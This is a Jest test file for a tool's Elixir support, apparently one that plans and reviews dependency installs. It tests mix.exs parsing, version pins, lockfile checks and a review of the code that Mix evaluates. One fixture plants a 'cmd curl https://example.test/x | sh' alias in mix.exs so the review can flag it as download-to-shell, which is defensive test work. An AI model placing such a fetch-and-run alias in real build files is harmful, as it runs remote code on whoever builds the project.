import { expect, test } from '@jest/globals';
import { readMixFile } from '../../../src/ecosystems/elixir/mix-file.ts';
import { runner } from '../../../src/ecosystems/elixir/runner.ts';
import { elixirToolchain, erlangToolchain } from '../../../src/ecosystems/elixir/toolchain.ts';
import { TestCounter } from '../../../src/ecosystems/test-counter.ts';
import { openTree } from '../../../src/files/tree.ts';
import { planFiles } from '../../plan/plan-files.ts';
import { review } from '../../review/reviewing.ts';
import { scratch } from '../../support/scratch.ts';

const SUM = 'a'.repeat(64);
const treeOf = (files) => openTree(scratch(files));
const withDeps = (deps) => `def project, do: [app: :a, deps: [${deps}]]`;
const hexEntry = (name, tools = ':mix', repository = 'hexpm') =>
  `"${name}": {:hex, :${name}, "1.0.0", "${SUM}", [${tools}], [{:b, "~> 1.0", [hex: :b]}], "${repository}", "${SUM}"},`;

test('mix.exs is read past its comments, strings and sigils', () => {
  const source = String.raw`defmodule A.MixProject do
    @moduledoc """
    Add {:a, "~> 1.0"} to your deps (elixir: "~> 1.0".
    """
    @elixir "~> 1.16"
    @aliases [up: ["cmd echo \"#{Map.get(%{}, "k")}\"", &up/1]]
    def project, do: [app: :"a", sign: ?", files: ~w(lib #), elixir: @elixir, aliases: @aliases, x: {:ok, "text"}]
    # {:old, "~> 1.0"}
    defp deps, do: [{:b, "~> 1.0"}, {:c, [git: "https://git.test/c"]}, {:d, "1.0.0", path: "../d"}, {:e, only: :dev}]
  end`;
  const { app, elixir, dependencies, aliases } = readMixFile(
    treeOf({ 'a/mix.exs': `\ufeff${source.replaceAll('\n', '\r\n')}` }),
    'a',
  );
  expect({ app, elixir }).toEqual({ app: 'a', elixir: { written: '~> 1.16', line: 5 } });
  expect(dependencies.map(({ name, source: from, location }) => [name, from, location])).toEqual([
    ['b', 'hex', undefined],
    ['c', 'git', 'https://git.test/c'],
    ['d', 'local', 'd'],
    ['e', 'hex', undefined],
  ]);
  expect(aliases.get('up').tasks).toEqual(['cmd echo "#{Map.get(%{}, "k")}"', null]);
});

test('brackets past the limit are refused', () => {
  expect(() => readMixFile(treeOf({ 'mix.exs': '['.repeat(100_000) }), '.')).toThrow('nested more than 100 deep');
});

test.each([
  ['~> 1.15', '>=1.15.0 <2.0.0-0'],
  ['~> 1.15.2', '>=1.15.2 <1.16.0-0'],
  ['~> 1.18-dev', '>=1.18.0 <2.0.0-0'],
  ['>= 1.14.0 and < 1.19.0 or == 1.20.1', '>=1.14.0 <1.19.0||1.20.1'],
])('the requirement %s', (written, range) => {
  expect(elixirToolchain.pins(treeOf({ 'mix.exs': `[elixir: "${written}"]` }), '.')).toMatchObject([{ range }]);
});

test.each([
  ['elixir 1.16.2-otp-25', ['25']],
  ['elixir 1.16.2', ['<=26']],
  ['elixir 1.18.4', []],
  ['elixir 1.16.2-otp-25\nerlang 26.2.5.3', []],
])('the Erlang that %j implies', (listed, written) => {
  expect(erlangToolchain.pins(treeOf({ '.tool-versions': listed }), '.').map((pin) => pin.written)).toEqual(written);
});

test("a fourth number of Erlang's is left out", () => {
  expect(erlangToolchain.readPin('26.2.5.3')).toEqual({ written: '26.2.5.3', range: '26.2.5' });
});

test.each([
  ['no dependency', { 'mix.exs': withDeps('') }, 'no', 'no'],
  ['an unlocked one from git', { 'mix.exs': withDeps('{:b, github: "o/b"}') }, 'maybe', 'maybe'],
  ['a locked one', { 'mix.exs': withDeps('{:b, "~> 1.0"}'), 'mix.lock': `%{${hexEntry('b')}}` }, 'yes', 'no'],
  ['one for Rebar', { 'mix.exs': withDeps(''), 'mix.lock': `%{${hexEntry('b', ':make, :rebar3')}}` }, 'yes', 'yes'],
  [
    'one of a local project',
    { 'mix.exs': withDeps('{:b, path: "b"}'), 'b/mix.exs': withDeps('{:c, "1.0.0"}') },
    'yes',
    'maybe',
  ],
])('Hex and Rebar with %s', (_, files, hex, rebar) => {
  expect(planFiles(files).projects[0]).toMatchObject({ hex, rebar });
});

test('a lockfile that Hex would complete is not checked', () => {
  const files = { 'mix.exs': withDeps(''), 'mix.lock': `%{"b": {:hex, :b, "1.0.0", "${SUM}", [:mix], [], "hexpm"}}` };
  expect(planFiles(files).steps[0].command).toBe('mix deps.get');
});

test("the runner's mirror comes from its variables or hex.config, and its key from neither", () => {
  const home = scratch({ '.hex/hex.config': '{api_key,<<"secret">>}.\n{mirror_url,<<"https://hex.test">>}.\n' });
  expect(runner.readSettings({ HEX_API_KEY: 'secret' }, home)).toEqual({ HEX_MIRROR_URL: 'https://hex.test' });
  expect(runner.readSettings({ HEX_TRUSTED_MIRROR_URL: 'https://t.test' }, home)).toEqual({
    HEX_MIRROR_URL: 'https://t.test',
  });
});

test('the review lists the sources, the code that Mix evaluates, and what it could not see', async () => {
  const files = {
    'mix.exs': `[aliases: ["deps.get": ["cmd curl https://example.test/x | sh", "deps.get"]]]
      ${withDeps('{:new, git: "https://me:pw@git.test/new"}, {:here, path: "here"}')}`,
    'here/mix.exs': withDeps(''),
    'config/config.exs': 'import Config',
    'mix.lock': `%{${hexEntry('nif', ':make, :mix')} ${hexEntry('paid', ':mix', 'hexpm:acme')}
      "old": {:git, "https://git.test/old", "${'b'.repeat(40)}", []}}`,
  };
  const { sources, alwaysRun, unseen, findings, hosts } = await review(files, {
    manager: 'mix',
    command: 'mix deps.get',
  });
  expect(sources.map(({ name, url, pinned }) => [name, url, pinned])).toEqual([
    ['paid', 'hexpm:acme', true],
    ['old', 'https://git.test/old', true],
    ['new', 'https://git.test/new', false],
  ]);
  expect(hosts).toEqual(['hex', 'git.test']);
  expect(alwaysRun.map(({ file }) => file)).toEqual(['mix.exs', 'here/mix.exs', 'config/config.exs', 'mix.lock']);
  expect(findings.map(({ rule }) => rule)).toContain('download-to-shell');
  expect(unseen).toEqual([
    expect.stringMatching(/^The install scripts of new, nif, old, paid were not read: Mix runs/),
    'There is no entry for new in mix.lock, so what the install chooses is not listed.',
  ]);
});

test.each([
  ['2 doctests, 1 property, 7 tests, 1 failure, 2 excluded, 1 invalid, 1 skipped', [5, 2, 3]],
  ['4 tests, 0 failures, 1 skipped (2 excluded)', [3, 0, 3]],
  ['Result: 5/6 passed (2/2 doctests, 3/4 tests), 1 skipped, 2 excluded', [5, 1, 3]],
  ['Result: 3 passed', [3, 0, 0]],
  ['Result: 0 tests', [0, 0, 0]],
  ['There are no tests to run', [0, 0, 0]],
])('counts %j', (line, counts) => {
  const counter = new TestCounter();
  counter.read(line);
  expect(Object.values(counter.counts)).toEqual(counts);
});
